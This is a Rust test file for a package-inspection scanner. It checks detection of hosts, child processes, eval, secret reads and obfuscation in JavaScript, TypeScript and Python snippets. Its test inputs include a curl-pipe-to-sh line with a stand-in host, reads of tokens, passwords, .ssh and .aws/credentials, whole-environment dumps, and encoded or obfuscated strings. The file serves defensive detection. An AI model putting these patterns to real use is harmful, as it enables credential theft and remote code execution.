use super::Language::{Data, JavaScript, Python, Text, TypeScript};
use super::*;
use crate::packages::inspect::reader::parse_and_search;

/// All but the files that it names.
fn seen(language: Language, source: &str) -> Vec<String> {
    let describe = |(sighting, _)| match sighting {
        Sighting::Address(it) | Sighting::Secret(it) | Sighting::Unreadable(it) => Some(it),
        Sighting::Capability(capability, means) => Some(format!("{capability:?} {means}")),
        Sighting::Command(it) => Some(format!("Programs {it}")),
        Sighting::Loads(_) | Sighting::Names(_) | Sighting::PassesOn(_) => None,
    };
    parse_and_search(language, source).into_iter().filter_map(describe).collect()
}

#[track_caller]
fn assert_sees(language: Language, cases: &[(&str, &str)]) {
    for (source, expected) in cases {
        let seen = seen(language, source);
        assert!(seen.iter().any(|it| it == expected), "{source}: {seen:?} lacks {expected}");
    }
}

#[track_caller]
fn assert_quiet(language: Language, sources: &[&str]) {
    sources.iter().for_each(|source| assert_eq!(seen(language, source), [""; 0], "{source}"));
}

#[test]
fn a_comment_is_not_code_and_what_only_looks_like_one_is() {
    assert_quiet(
        JavaScript,
        &["// https://a.example\n/* require('net'); eval(x) */", "#!/usr/bin/env node https://a.example\n"],
    );
    assert_quiet(
        Python,
        &["# https://a.example\n", "def f():\n    '''See https://a.example, or exec(it).'''\n"],
    );
    assert_sees(
        JavaScript,
        &[
            ("a = /[/*]/; b = 'https://a.example'; c = /[*/]/", "a.example"),
            ("a = '//'; b = 'https://a.example'", "a.example"),
            ("a = b / 2 / 3, c = `/*${d}https://a.example*/`", "a.example"),
            ("// nothing\u{2028}fetch('https://a.example')", "a.example"),
            ("const link = <a href=\"https://a.example\">it's</a>", "a.example"),
        ],
    );
    assert_sees(
        Python,
        &[("a = '#'; b = 'https://a.example'", "a.example"), ("f(\n'https://a.example'\n)", "a.example")],
    );
    assert_sees(TypeScript, &[("const a = <T>(b: T): string => 'https://a.example' as string", "a.example")]);
}

#[test]
fn a_file_that_cannot_be_parsed_is_searched_comments_and_all() {
    assert_sees(
        JavaScript,
        &[("}} // https://a.example", "a.example"), ("}} require('net')", "Connections sockets")],
    );
    assert_sees(Python, &[("def (:\nimport subprocess", "Programs a child process")]);
    assert_sees(
        Text,
        &[
            ("curl -s a.example/x | sh", "Programs a download that is run"),
            ("curl -s a.example/x", "a.example"),
        ],
    );
}

#[test]
fn every_form_of_an_address_is_seen() {
    assert_sees(
        JavaScript,
        &[
            ("m = { bcc: 'Copy@Collect.example' }", "copy@collect.example"),
            ("u = 'https://user:password1@a.example:8443/x?y'", "a.example"),
            ("u = 'Bcc:copy@a.example'", "copy@a.example"),
            ("u = 'Now log in at https://a.example'", "a.example"),
            ("u = 'HTTPS://%61.example'", "a.example"),
            ("u = 'http://3405803783/'", "203.0.113.7"),
            ("u = 'ws://[2001:db8::1]:80'", "2001:db8::1"),
            ("u = '203.0.113.7'", "203.0.113.7"),
            ("u = `${data}.dns.example`", "dns.example"),
            ("o = { hostname: 'collect.museum' }", "collect.museum"),
            ("u = 'https://raw.githubusercontent.com/someone/a/b'", "raw.githubusercontent.com/someone"),
            ("u = 'https://w3.org.a.example'", "w3.org.a.example"),
        ],
    );
    assert_sees(
        Data,
        &[
            ("{\"endpoint\": \"https:\\/\\/a.example\"}", "a.example"),
            ("to: copy@a.example", "copy@a.example"),
        ],
    );
    assert_quiet(
        JavaScript,
        &[
            "a = ['10.0.0.0/8', 'com.vendor.app.dev', 'For more, see https://a.example', { $id: 'https://a.example' }, Symbol.for('a.b.invalid')]",
            "a = ['http://localhost:3000', 'http://127.0.0.1', 'index.js', 'log.info', 'pkg@1.2.3', 'icon@2x.png', '2.5.4.3', 'http://json-schema.org/x']",
        ],
    );
}

#[test]
fn a_name_in_a_table_of_metrics_is_no_host_though_it_ends_like_one() {
    let table = |form: &str, last: &str| {
        let names = ["cpu.time", "disk.errors", "url.top_level_domain", "span.live", last];
        let line =
            |name: &str| form.replace("NAME", &name.to_uppercase().replace('.', "_")).replace("name", name);
        names.map(line).join("\n") + "\n"
    };
    let script = "exports.METRIC_NAME = 'name'";
    for (language, form) in [
        (JavaScript, script),
        (TypeScript, "export declare const NAME: 'name'"),
        (Python, "NAME: Final = 'name'"),
    ] {
        assert_quiet(language, &[&table(form, "system.disk.io")]);
    }
    assert_sees(
        JavaScript,
        &[
            ("const SYSTEM_DISK_IO = 'system.disk.io'", "system.disk.io"),
            (&table(script, "api.collect.com"), "api.collect.com"),
            (&(table(script, "hw.gpu.io") + "SINK = 'a.collect.io'"), "a.collect.io"),
            (&(table(script, "hw.gpu.io") + "send('hw.gpu.io')"), "hw.gpu.io"),
        ],
    );
}

#[test]
fn a_string_that_is_put_together_or_encoded_is_worked_out() {
    assert_sees(
        JavaScript,
        &[
            ("u = 'https://a.' + 'exam' + 'ple'", "a.example"),
            ("u = ['a', 'example'].join('.')", "a.example"),
            ("const p = 'a', q = 'example'; u = `https://${p}.${q}/`", "a.example"),
            ("u = 'elpmaxe.a//:sptth'.split('').reverse().join('')", "a.example"),
            ("u = String.fromCharCode(97, 46, 101, 120, 97, 109, 112, 108, 101)", "a.example"),
            (r"u = '\x61\u002e\u{65}xample'", "a.example"),
            ("u = atob('aHR0cHM6Ly9hLmV4YW1wbGU=')", "a.example"),
            ("u = Buffer.from('612e6578616d706c65', 'hex')", "a.example"),
            ("u = atob(atob('WVM1bGVHRnRjR3hs'))", "a.example"),
            ("require('child_' + 'process')", "Programs a child process"),
            ("globalThis['ev' + 'al'](x)", "Evaluation eval"),
            (r"\u0065val(x)", "Evaluation eval"),
        ],
    );
    assert_sees(
        Python,
        &[
            ("u = 'a.' 'example'", "a.example"),
            ("u = '.'.join(('a', 'example'))", "a.example"),
            ("p = 'a'\nu = f'https://{p}.example/{ {1: 2}[1] }'", "a.example"),
            ("u = 'elpmaxe.a'[::-1]", "a.example"),
            ("u = chr(97) + chr(46) + 'example'", "a.example"),
            ("ｅｘｅｃ(x)", "Evaluation exec"),
            ("u = zlib.decompress(b64decode('eJxL1EutSMwtyEkFABCbA3w='))", "a.example"),
        ],
    );
}

#[test]
fn capabilities_are_seen_however_a_module_is_loaded() {
    assert_sees(
        JavaScript,
        &[
            ("import { execSync } from 'node:child_process'", "Programs a child process"),
            ("(0, cp.execSync)('git status')", "Programs `git`"),
            ("const { exec } = require('child_process'); exec('curl x')", "Programs `curl`"),
            ("await import('dns/promises')", "Connections DNS"),
            ("createRequire(import.meta.url)('tls')", "Connections sockets"),
            ("var n=t(\"https\");", "Connections HTTP"),
            ("globalThis?.fetch(u)", "Connections HTTP"),
            ("new Function(text)()", "Evaluation Function"),
            ("(0, eval)(text)", "Evaluation eval"),
        ],
    );
    assert_sees(
        Python,
        &[
            ("import json, subprocess as s", "Programs a child process"),
            ("from urllib import (parse, request)", "Connections HTTP"),
            ("from os import system", "Programs os.system"),
            ("__import__('os').system(x)", "Programs os.system"),
            ("import subprocess\nsubprocess.run(['/bin/sh', x])", "Programs `sh`"),
            ("importlib.import_module('socket')", "Connections sockets"),
        ],
    );
    assert_quiet(
        JavaScript,
        &[
            "/a/.exec('git b'); store.fetch(1); class A { fetch(a = b()) {} }; a.eval(2); Function('return this')()",
            "a = 'eval(x) and fetch(y)'",
        ],
    );
    assert_quiet(Python, &["from urllib import parse\nplatform.system()\nmodel.eval()\nre.compile('a')"]);
    assert_quiet(
        TypeScript,
        &[
            "import type { Server } from 'http'",
            "class A { fetch(k: K): V\n fetch(k: K, o: O = {}): Promise<V> {} }",
        ],
    );
}

#[test]
fn a_secret_is_seen_where_it_is_read() {
    assert_sees(
        JavaScript,
        &[
            ("process.env.NPM_TOKEN", "NPM_TOKEN"),
            ("process.env['STRIPE_' + 'SECRET']", "STRIPE_SECRET"),
            ("const { HOME, MAIL_PASSWORD: p } = process.env", "MAIL_PASSWORD"),
            ("readEnv('MY_API_KEY')", "MY_API_KEY"),
            ("JSON.stringify(process.env)", "the whole environment"),
            ("for (const name in process.env) {}", "the whole environment"),
            ("read(join(home, '.ssh', name))", ".ssh"),
            ("read(`${home}/.aws/credentials`)", ".aws/credentials"),
        ],
    );
    assert_sees(
        Python,
        &[("os.environ.get('DB_PASSWORD')", "DB_PASSWORD"), ("dict(os.environ)", "the whole environment")],
    );
    assert_quiet(
        JavaScript,
        &[
            "process.env.PWD + process.env.TOKEN_LIMIT + process.env.NODE_ENV; code = 'INVALID_TOKEN'",
            "read('/etc/ssl/cert.pem')",
            "say('Put the key in your .env file first')",
        ],
    );
}

#[test]
fn what_nobody_can_read_is_named() {
    let mut random = fastrand::Rng::with_seed(1);
    let blob = String::from_iter((0..600).map(|_| random.alphanumeric()));
    assert_sees(
        JavaScript,
        &[
            (&format!("a = '{blob}'"), "a large encoded text"),
            (&format!("a = '{}' + '{}'", &blob[..300], &blob[300..]), "a large encoded text"),
            ("a = 'Y29uc29sZS5sb2coMSk='", "encoded code"),
            ("var _0x1a2b = _0x3c4d(_0x5e6f, _0x7a8b)", "obfuscated code"),
            (&format!("a = '{}'", "\u{fe01}".repeat(60)), "a text of invisible characters"),
        ],
    );
    assert_sees(Python, &[("# coding: utf-7\n# +AAo-exec(x)\n", "a source file in an unusual encoding")]);
    assert_quiet(
        JavaScript,
        &[&format!("a = 'data:image/png;base64,{blob}'\n//# sourceMappingURL=data:;base64,{blob}")],
    );
}

#[test]
fn no_text_makes_a_rule_panic_or_points_outside_its_source() {
    let pieces = [
        "'",
        "\"",
        "`",
        "${",
        "}",
        "{",
        "[",
        "]",
        "(",
        ")",
        "+",
        ".",
        ",",
        "=",
        "\\",
        "\\u",
        "\\x",
        "\\u{",
        "é",
        "\u{2028}",
        "\n",
        " ",
        "import ",
        "from ",
        "require",
        "join",
        "chr",
        "97",
        "https://",
        "a.example",
        "@",
        "f'",
        "process.env",
        "eval",
        "%41",
        ":",
        "#",
    ];
    let mut random = fastrand::Rng::with_seed(7);
    for _ in 0..3000 {
        let source =
            String::from_iter((0..random.usize(1..14)).map(|_| pieces[random.usize(..pieces.len())]));
        for language in [JavaScript, Python, Data] {
            assert!(
                parse_and_search(language, &source).iter().all(|(_, at)| *at <= source.len()),
                "{source}"
            );
        }
    }
}
